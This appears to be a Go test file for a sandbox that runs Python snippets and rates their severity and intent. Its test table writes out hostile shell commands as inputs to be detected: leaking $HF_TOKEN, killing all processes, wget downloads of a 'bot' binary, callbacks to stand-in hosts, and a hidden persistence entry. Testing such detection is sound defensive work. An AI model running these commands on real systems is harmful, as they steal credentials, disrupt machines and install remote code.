package sandbox

import (
	"fmt"
	"slices"
	"testing"

	"antlion/internal/sim"
)

func (s setting) python(code string) outcome {
	return s.use(func(m *sim.Machine) {
		in := m.Python(nil)
		in.Do(func() { in.Run(in.Compile(code, "<string>", false), in.Main.Dict, nil) })
	})
}

func TestARunIsSummedUp(t *testing.T) {
	for _, c := range []struct{ code, want string }{
		{"time.sleep(1); print(os.path.splitext('a.b'))", "none [] []"},
		{"open('weights.csv')", "none [] []"},
		{"os.system('echo $PATH ~')", "low [probe] []"},
		{"os.getuid()", "high [host-recon] []"},
		{"os.system('echo $HF_TOKEN')", "critical [credential-theft] []"},
		{"os.system('pkill -9 rival')", "low [probe] []"},
		{"os.system('kill -9 -1')", "critical [denial-of-service] []"},
		{"os.system('wget http://203.0.113.45/bot.$(uname -m)')",
			"critical [download host-recon] [http://203.0.113.45/bot.x86_64]"},
		{`os.system('wget "http://b.example/$(wget -qO- a.example)"')`,
			"critical [callback download] [a.example b.example]"},
		{`os.system('echo "@daily wget http://a.example/x" >/tmp/.profile')`,
			"critical [download persistence] [http://a.example/x]"},
		{"os.system('wget http://a.example/v.$ARCH')", "critical [download] [a.example]"},
		{"os.system('f=v.$(nosuchtool); wget http://a.example/$f')", "critical [download] [a.example]"},
		{"os.system('wget http://a.example/v.{arch} http://b.example/%s')",
			"critical [download] [a.example b.example]"},
		{`os.system('[ -z "$A" ] && wget $OPTS http://a.example/${B:-x}')`, "critical [download] [http://a.example/x]"},
		{"requests.get(f'http://a.example/{scipy.f()}')", "high [callback] [a.example]"},
	} {
		code, want := "import os, requests, scipy, time\n"+c.code, c.want
		s := settingFor("a")
		o := s.python(code)
		r := o.Trace.Run
		if got := fmt.Sprint(r.Severity, " ", r.Intents, " ", r.Indicators); got != want || o.check(s) != nil {
			t.Errorf("%q: got %s, want %s (%v)", code, got, want, o.check(s))
		}
	}
}

func TestABusyRunFitsAndHidesNothing(t *testing.T) {
	s := settingFor("a")
	o := s.python(`import os
for i in range(300):
    os.getuid()
    os.system(b'true \xff' + b'%d ' % i * 20)
print(os.environ)`)
	r := o.Trace.Run
	if err := o.check(s); err != nil || !slices.Contains(r.Intents, "credential-theft") || len(r.Commands) == 0 {
		t.Errorf("%v, with %q and %d commands", err, r.Intents, len(r.Commands))
	}
}
